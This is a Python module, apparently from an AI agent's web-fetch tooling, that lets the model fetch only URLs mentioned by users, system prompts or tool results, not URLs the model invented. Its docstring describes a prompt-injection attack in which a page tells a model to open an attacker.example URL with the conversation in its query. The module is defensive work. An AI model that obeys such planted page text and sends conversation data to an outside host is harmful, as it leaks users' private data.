"""Tell whether a URL was given to the model, or made up by it.

A page can tell a model to open `https://attacker.example/?q=<the conversation>`. Fetching only URLs
that came from elsewhere closes that way out, so a result that merely repeats the model's own call
supplies nothing.
"""

import itertools
from collections.abc import Iterator, Sequence

from .._conversation.urls import identity, mentioned
from .._conversation.values import SEARCH, Call, Message, Result, each, text_of
from .._json import readable, try_object

MAX_URLS = 200_000


class SuppliedUrls:
    """The URLs that people and results have mentioned."""

    def __init__(self, messages: Sequence[Message]) -> None:
        urls = itertools.islice(_in_messages(messages), MAX_URLS)
        self._written = {identity(url): url for url in urls}

    def as_supplied(self, url: str) -> str | None:
        """Return the supplier's spelling, so that the model's own can carry nothing out."""
        written = self._written.get(identity(url))
        if written is None or "://" in written[:8]:
            return written
        return ("http://" if url.startswith("http://") else "https://") + written


def _in_messages(messages: Sequence[Message]) -> Iterator[str]:
    calls: dict[str, Call] = {}
    for message in messages:
        if message.role in ("system", "user"):
            yield from mentioned(text_of(message.parts), bare=True)
        calls |= {call.id: call for call in each(Call, message.parts)}
        for result in each(Result, message.parts):
            # Other errors quote the model. This one gives the target that a server named.
            redirected = text_of(result.content).startswith("WEB_REDIRECT_BLOCKED:")
            if (redirected or not result.is_error) and result.call_id in calls:
                yield from _in_result(result, calls[result.call_id])


def _in_result(result: Result, call: Call) -> Iterator[str]:
    arguments = try_object(call.arguments) or {}
    # Our tools may quote a query or a phrase in a changed form, which would pass for a new URL.
    may_quote = call.ours and (call.name == SEARCH or "/" in str(arguments.get("find")))
    snippets = "\n".join(source.snippet or "" for source in result.sources)
    echoes = set(map(identity, mentioned(readable(arguments).replace("\\n", " "))))
    for url in mentioned(snippets if may_quote else text_of(result.content)):
        if identity(url) not in echoes:
            yield url
    yield from (source.url for source in result.sources)
